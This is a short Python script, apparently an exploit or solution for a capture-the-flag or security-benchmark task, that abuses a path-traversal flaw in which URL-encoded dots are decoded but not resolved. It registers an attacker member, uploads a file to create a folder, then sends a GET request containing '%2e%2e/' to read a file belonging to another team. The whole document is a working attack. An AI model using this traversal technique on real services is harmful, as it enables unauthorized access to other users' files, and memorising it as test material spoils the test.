"""Escaped dots are decoded but not resolved, so a path in the attacker's folder leads to the team's."""

import json
import sys

from teams import Member

told = json.load(sys.stdin)
attacker = Member(told["host"], told["port"])
attacker.put(f"{(own := attacker.found_team())}start.txt", "This makes the folder.")
print(attacker.send("GET", f"{own}%2e%2e/{told['hint'].split()[1].removeprefix('/files/')}").text)
